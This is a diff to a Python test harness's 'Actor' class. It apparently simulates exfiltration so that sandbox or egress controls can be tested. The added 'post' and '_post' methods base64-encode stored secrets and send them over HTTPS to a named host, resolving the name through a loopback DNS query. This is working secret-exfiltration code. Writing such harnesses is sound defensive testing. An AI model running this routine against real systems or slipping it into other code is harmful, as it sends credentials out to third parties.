@@ -115,6 +115,38 @@ class Actor:
         target = _address(address) if address else self._listener and self._listener.getsockname()
         socket.create_connection(target or ("127.0.0.1", 0), timeout=5).close()
 
+    def lookup(self, name: str) -> str:
+        """Ask for a name's address at a loopback resolver, whatever the machine's own is."""
+        labels = b"".join(bytes([len(label)]) + label.encode() for label in name.split("."))
+        with socket.socket(socket.AF_INET, socket.SOCK_DGRAM) as end:
+            end.settimeout(20)
+            end.connect(("127.0.0.1", 53))
+            end.send(b"id\1\0\0\1" + bytes(6) + labels + b"\0\0\1\0\1")
+            answer = end.recv(512)
+        if not answer[7]:
+            raise OSError("it has no address")
+        return socket.inet_ntoa(answer[-4:])
+
+    def post(self, name: str) -> None:
+        """Send the released secrets as base64 to an HTTPS host. A 200 makes `work/answered`."""
+        import ssl
+
+        self._post(name, ssl.create_default_context())
+
+    def distrust(self, name: str) -> None:
+        """Like `post`, as a client that trusts no authority of the run."""
+        import ssl
+
+        self._post(name, ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT))
+
+    def _post(self, name: str, context: Any) -> None:
+        body = base64.b64encode(" ".join(self._secrets.values()).encode())
+        plain = socket.create_connection((self.lookup(name), 443), timeout=20)
+        with context.wrap_socket(plain, server_hostname=name) as end:
+            end.sendall(b"POST / HTTP/1.0\r\nContent-Length: %d\r\n\r\n%b" % (len(body), body))
+            if end.recv(12) == b"HTTP/1.1 200":
+                self.touch("work/answered")
+
     # Secrets
 
     def leak(self, path: str) -> None:
@@ -174,7 +206,7 @@ def main() -> None:
     actor = Actor()
     for word in sys.argv[1:]:
         name, _, value = word.partition(":")
-        action: Callable[[str], None] = getattr(actor, name)
+        action: Callable[[str], object] = getattr(actor, name)
         with suppress(OSError):
             action(value)
 
